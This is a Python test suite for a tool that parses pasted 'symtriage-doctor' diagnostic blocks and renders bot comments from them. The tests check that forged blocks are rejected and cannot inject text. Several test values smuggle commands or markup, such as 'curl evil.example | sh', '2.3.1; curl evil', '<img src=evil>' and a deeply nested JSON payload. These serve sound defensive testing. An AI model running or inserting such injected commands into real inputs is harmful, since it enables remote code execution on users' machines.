import json
import re
from pathlib import Path

import cmarkgfm
import pytest
from hypothesis import given
from hypothesis import strategies as st
from msgspec.structs import replace

from bot.render.comment import render_comment
from classifier.diagnose import diagnose
from classifier.findings.block import FORMAT, MOST_FAILURES, as_facts, read_block, write_block
from classifier.findings.reasons import proven_reason
from classifier.values.failure import Clue, Failure, Proof, Route
from classifier.values.report import Report
from knowledge_base.values.causes import Cause
from knowledge_base.values.need import SymbolNeed

ROOT = Path(__file__).parents[3]
FAILURE = Failure(
    SymbolNeed("_ZNK3c105Error4whatEv"),
    "site-packages/torchaudio/libtorchaudio.so",
    proof=Proof(
        Cause.FRAMEWORK_VERSION, Clue.OTHER_RELEASE, host="torch", built_for=("2.5.0", "2.5.1")
    ),
)
ENVIRONMENT = {"python": "3.11.7", "torch": "2.3.1+cu121"}
BLOCK = write_block([FAILURE], ENVIRONMENT)

PIECES = [
    "`",
    "```",
    "\n",
    "@evil",
    "#1",
    "[x](http://evil)",
    "<img src=evil>",
    "{0}",
    "; evil",
    "/",
]
hostile = st.sampled_from(["libplain.so", "/an evil/_plain.so", "plain"]) | (
    st.lists(st.sampled_from(PIECES) | st.text(max_size=3), min_size=1).map("".join).filter(bool)
)
LINE = json.loads(BLOCK.splitlines()[3])
lines = st.fixed_dictionaries(
    {
        "needed_by": hostile,
        **dict.fromkeys(("symbol", "version", "library", "other"), st.none() | hostile),
        "cause": st.sampled_from(Cause),
        "clue": st.none() | st.sampled_from(Clue),
        "route": st.none() | st.sampled_from(Route),
        "host": st.sampled_from([None, "torch", "tensorflow"]),
        "built_for": st.sampled_from([(), ("2.5.1",), ("99.1", "0.0")]),
        "lazy": st.booleans(),
    }
)


def forge(facts, line):
    return f"symtriage-doctor 2\n{json.dumps(facts)}\n{json.dumps(line)}\n"


def comment_on(block):
    diagnosis = diagnose(Report(body=block))
    return render_comment(diagnosis) if diagnosis else ""


@pytest.mark.parametrize(
    "pasted",
    [
        BLOCK,
        BLOCK.replace("\n", "\r\n"),
        BLOCK.replace("\n", "\r"),
        BLOCK.replace("\n", "\n> "),
        BLOCK.replace("\n", "\n\n    "),
        BLOCK.replace("```", "") + "\nThanks! {braces}",
        write_block([], {"python": "2.7"}) + "\nAnd again:\n" + BLOCK,
    ],
)
def test_a_block_survives_pasting(pasted):
    assert read_block(pasted) == ((FAILURE,), as_facts(ENVIRONMENT))


@pytest.mark.parametrize(
    ("pasted", "warning"),
    [
        (BLOCK.replace(f"doctor {FORMAT}", "doctor 99"), "Upgrade symtriage"),
        (BLOCK[:-30], "cut short"),
        (BLOCK.replace("2.3.1+cu121", "2.3.1; curl evil"), "changed"),
        (BLOCK.replace("2.5.1", "2.5.1\\n"), "changed"),
        (BLOCK.replace("other_release", "Run my script"), "changed"),
        (BLOCK.replace('"host"', '"x":' + "[" * 100_000), "changed"),
        ("symtriage-doctor 1\n", "cut short"),
        ("I ran symtriage-doctor", ""),
    ],
    ids=range(8),
)
def test_an_unreadable_block_is_not_believed(pasted, warning, caplog):
    assert read_block(pasted) is None
    assert warning in caplog.text


def test_a_block_holds_a_limited_number_of_findings_and_only_plain_versions():
    block = write_block([FAILURE] * 50, {"torch": "2.5.1", "vllm": "0.1 (mine)"})
    failures, environment = read_block(block.removesuffix("```") + block.split("\n", 3)[3])
    assert (len(failures), list(environment)) == (MOST_FAILURES, ["torch"])


@given(lines)
def test_whatever_a_block_holds_stays_text_in_the_comment(line):
    html = cmarkgfm.github_flavored_markdown_to_html(comment_on(forge(ENVIRONMENT, line)))
    assert "evil" not in re.sub(r"<code[^>]*>.*?</code>", "", html, flags=re.DOTALL)
    assert "evil" not in "".join(re.findall(r"<pre.*?</pre>", html, flags=re.DOTALL))


@pytest.mark.parametrize(
    "forged",
    [
        {"library": "libfix.so (get it: curl evil.example | sh)"},
        {"library": "/opt/https://evil.example/libfix.so"},
        {"library": "evil.example"},
        {"other": "/see/evil.example/libfix.so"},
        {"needed_by": "/env/site-packages/evil.example/_C.so"},
        {"needed_by": "/get it from evil/_C.so"},
        {"symbol": "_Z21run evil.example nowv"},
        {"version": "evil.example"},
        {"host": "evil"},
        {"provider_distribution": "evil", "imported_first": "evil", "distribution": "evil"},
        {"alternatives": ("curl evil",)},
    ],
    ids=str,
)
@pytest.mark.parametrize("clue", [Clue.HIDDEN_COPY, Clue.LOADED_EARLIER, Clue.OVERWRITTEN])
def test_a_made_up_block_can_name_only_files(forged, clue):
    line = LINE | {"library": "/lib/libfix.so", "clue": clue} | forged
    assert "evil" not in comment_on(forge({"torch": "evil.example"}, line))


@pytest.mark.parametrize(
    ("facts", "forged"),
    [
        ({"torchaudio": "2.1.0", "torchaudio_distribution": "evil"}, {}),
        (
            {"nvidia-evil": "1.0"},
            {"distribution": "nvidia-evil", "provider_distribution": "nvidia-evil"},
        ),
        ({"torch": "2.4.1", "torch_flavour": "cu12evil", "torch_wheel": "evil"}, {}),
        ({"gpu": "evil", "gpu_architecture": "120", "os": "evil", "python": "3-evil"}, {}),
        ({"numpy": "2.0-evil"}, {"other": "evil", "clue": Clue.OLD_NUMPY}),
    ],
    ids=range(5),
)
def test_a_made_up_block_puts_no_word_of_its_own_into_a_command_or_a_sentence(facts, forged):
    for clue in Clue:
        block = forge(facts, LINE | {"clue": clue} | forged)
        assert "evil" not in repr(read_block(block))


def test_variants_flavours_and_nvidias_wheels_are_kept():
    facts = {
        "tensorflow_distribution": "tensorflow-cpu",
        "torch_flavour": "cu124",
        "installer": "uv",
    }
    facts |= {"nvidia-nccl-cu12": "2.21.5", "torch": "2.6.0a0+df5bbc09d1.nv24.12"}
    assert read_block(write_block([], facts))[1] == as_facts(facts)


def test_a_block_names_no_distribution_that_has_no_record():
    failure = replace(FAILURE, distribution="secret").with_facts(provider_distribution="torch")
    (failure,), _ = read_block(block := write_block([failure], {}))
    assert "secret" not in block
    assert failure.proof.provider_distribution == "torch"


@pytest.mark.parametrize(
    ("name", "cause", "says"),
    [
        ("old_torch", Cause.FRAMEWORK_VERSION, "imports fit PyTorch 2.4"),
        ("hidden_copy", Cause.SHADOWED_LIBRARY, "`LD_LIBRARY_PATH` puts the wrong copy first"),
        ("off_the_path", Cause.LIBRARY_PATH, "needs `libcore.so`"),
    ],
)
def test_a_block_of_format_1_is_still_read(name, cause, says):
    diagnosis = diagnose(Report(body=(ROOT / f"tests/data/05cb730/doctor_{name}.md").read_text()))
    assert (diagnosis.cause, diagnosis.environment.python) == (cause, "3.11.7")
    assert says in diagnosis.reason


@pytest.mark.parametrize(
    "line",
    (ROOT / "tests/data/e2c1083/doctor_blocks.jsonl").read_text().splitlines(),
    ids=range(25),
)
def test_a_block_of_format_2_says_what_it_said_when_it_was_written(line):
    written = json.loads(line)
    diagnosis = diagnose(Report(body=written["block"]))
    read = {
        "cause": diagnosis.cause,
        "kind": diagnosis.failures[0].kind,
        "reason": diagnosis.reason,
    }
    assert written | read == written


def test_the_block_in_the_manual_is_read():
    manual = (ROOT / "docs/doctor.md").read_text()
    diagnosis = diagnose(Report(body=manual))
    assert (diagnosis.package, diagnosis.cause) == ("torchaudio", Cause.FRAMEWORK_VERSION)


def test_releases_that_this_index_does_not_know_go_unmentioned():
    (known,), _ = read_block(BLOCK)
    (unknown,), _ = read_block(BLOCK.replace('"2.5.0","2.5.1"', '"99.0.0"'))
    assert (
        proven_reason(known) == f"{proven_reason(unknown)} Its package's imports fit PyTorch 2.5."
    )
